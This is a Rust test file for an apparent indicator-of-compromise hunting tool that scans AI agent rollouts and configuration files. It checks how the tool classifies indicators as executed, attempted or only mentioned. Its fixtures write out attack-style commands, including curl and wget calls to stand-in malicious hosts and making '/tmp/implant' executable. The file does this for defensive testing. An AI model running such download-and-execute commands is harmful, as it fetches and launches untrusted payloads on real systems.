//! `--ioc`.

use super::{declining, hunt, running};
use crate::support::Image;

#[test]
fn an_indicator_that_was_used_is_told_from_one_that_was_mentioned() {
    let list = "\u{feff}# From the advisory\r\n\r\nBad[.]Example[.]com\r\n 192.0.2[.]7 # relay\r\n\
                hxxps://drop.example.test/a\r\n/tmp/implant\r\nunseen.example.com\r\n";
    let lists = Image::new().file("ioc.txt", list);
    let commands = [
        "sudo curl https://www.bad.example.com/x",
        "grep -r 192.0.2.7 logs; curl http://192.0.2.77",
        "bash -c 'echo 192.0.2.7 >> blocked.txt'",
        "cd /tmp && chmod +x /tmp/implant",
    ];
    let rollout = declining(running(&commands), "wget https://drop.example.test/a");
    let image = Image::new().rollout(&rollout.reply("I did not reach 192.0.2.7."));
    let run = hunt(&image, &["--ioc", lists.path("ioc.txt").to_str().unwrap()]);
    let fields = ["rule_id", "indicator", "executed", "occurrences"];
    assert_eq!(
        run.select(|row| row["category"] == "indicator", &fields),
        [
            "indicator-executed | Bad.Example.com | true | 1",
            "indicator-executed | /tmp/implant | true | 1",
            "indicator-attempted | https://drop.example.test/a | false | 1",
            "indicator-mentioned | 192.0.2.7 | false | 3",
        ]
    );
    let first = run.select(|row| row["indicator"] == "192.0.2.7", &["tool_use_id"]);
    assert_eq!(first, ["1"]);
}

#[test]
fn a_list_with_nothing_to_look_for_is_an_error() {
    let lists = Image::new().file("ioc.txt", "# nothing yet\n");
    let run = Image::new().run(&["hunt", "--ioc", lists.path("ioc.txt").to_str().unwrap()]);
    assert!(run.expect_exit(2).stderr.contains("ioc.txt holds no indicator"));
}

#[test]
fn a_list_that_cannot_be_decoded_is_refused() {
    for list in [&b"/tmp/caf\xe9\n"[..], b"b\0a\0d\0.\0t\0e\0s\0t\0"] {
        let lists = Image::new().file("ioc.txt", list);
        let image = Image::new().rollout(&running(&["id"]));
        let run = image.run(&["hunt", "--ioc", lists.path("ioc.txt").to_str().unwrap()]);
        assert!(run.exit != Some(0) && run.stderr.contains("save it as UTF-8"), "{}", run.stderr);
    }
}

#[test]
fn settings_and_snapshots_are_searched_and_other_files_are_named() {
    let lists = Image::new().file("ioc.txt", "llm.example.com\nmcp.example.com\nproxy.example.com");
    let config = "[model_providers.a]\nbase_url = 'https://llm.example.com'\n\
                  [mcp_servers.b]\nurl = 'https://mcp.example.com'\n";
    let image = Image::new()
        .rollout(&running(&[]))
        .home_file("config.toml", config)
        .home_file("shell_snapshots/a.1.sh", "A=1\nB=proxy.example.com\nC=proxy.example.com\n")
        .home_file("auth.json", "llm.example.com");
    let (list, summary) = (lists.path("ioc.txt"), lists.path("summary.json"));
    let run =
        hunt(&image, &["--ioc", list.to_str().unwrap(), "--summary", summary.to_str().unwrap()]);
    let fields = ["indicator", "event", "source_line", "occurrences"];
    let mut rows = run.select(|row| row["rule_id"] == "indicator-mentioned", &fields);
    rows.sort();
    assert_eq!(
        rows,
        [
            "llm.example.com | - | 2 | 1",
            "mcp.example.com | autorun | 3 | 1",
            "proxy.example.com | - | 2 | 2",
        ]
    );
    assert!(run.stderr.contains("not searched: 1 file") && run.stderr.contains("auth.json"));
    let summary: serde_json::Value =
        serde_json::from_slice(&std::fs::read(summary).unwrap()).unwrap();
    assert!(summary["not_searched"][0].as_str().unwrap().ends_with("auth.json"));
    assert!(
        crate::report::page(&image, &["--ioc", list.to_str().unwrap()]).contains("not searched")
    );
}
